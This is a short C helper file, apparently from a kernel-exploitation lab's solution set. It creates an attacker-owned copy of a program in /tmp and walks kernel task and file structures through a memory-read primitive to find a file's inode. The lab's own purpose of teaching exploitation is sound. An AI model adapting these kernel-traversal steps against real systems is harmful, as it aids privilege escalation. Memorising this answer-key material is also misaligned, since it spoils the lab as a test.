/* SPDX-License-Identifier: MIT */
/* For solutions: a file that the attacker owns, and the inode of any file. */
#include <fcntl.h>
#include <sys/ioctl.h>
#include <sys/stat.h>
#include <unistd.h>
#include <vexlab/lab_device.h>

#include "powers.h"

const char *copy_of(const char *program)
{
	static char page[4096];
	int from = open(program, O_RDONLY), to = creat("/tmp/own", 0755);

	for (int size; (size = read(from, page, sizeof(page))) > 0;)
		write(to, page, size);
	close(to);
	return "/tmp/own";
}

static uint32_t inode_of(uint32_t task, const char *path)
{
	uint32_t files = peek(task + KERNEL(task_struct.files)) + KERNEL(files_struct.fd_array);

	return peek(peek(files + 4 * open(path, O_RDONLY)) + KERNEL(file.f_inode));
}

static int ask_for_approval(uint32_t proof)
{
	return ioctl(lab_device, LAB_APPROVE, &(struct lab_word){ .value = proof });
}
